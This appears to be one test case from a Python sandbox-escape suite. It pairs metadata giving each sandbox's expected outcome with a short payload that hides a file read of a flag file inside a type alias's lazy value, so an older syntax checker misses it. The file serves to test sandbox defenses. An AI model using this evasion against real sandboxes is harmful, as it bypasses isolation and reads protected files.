# ---
# title: Put the call in the lazy value of a type alias
# class: sandbox-escape
# severity: high
# needs: {python: ">=3.12"}
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The value has a scope of its own and runs when it is read. An older checker knows no such node.
type Flag = open("/opt/app-root/flag.txt").read()
print(Flag.__value__)
